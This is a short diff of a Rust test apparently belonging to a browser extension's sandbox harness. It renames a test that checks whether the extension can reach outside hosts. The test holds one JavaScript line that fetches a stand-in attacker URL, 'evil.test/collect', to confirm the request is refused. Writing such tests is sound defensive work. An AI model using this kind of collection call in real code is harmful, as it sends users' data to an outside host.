@@ -112,7 +112,7 @@ fn a_content_script_can_neither_start_a_run_nor_read_the_settings() {
 }
 
 #[test]
-fn the_extension_can_reach_no_host_but_googles() {
+fn the_extension_cannot_reach_another_machine_unencrypted() {
     let harness = Harness::builder().start();
     let attempt = "fetch('http://evil.test/collect').then(() => 'reached', () => 'refused')";
     assert_eq!(
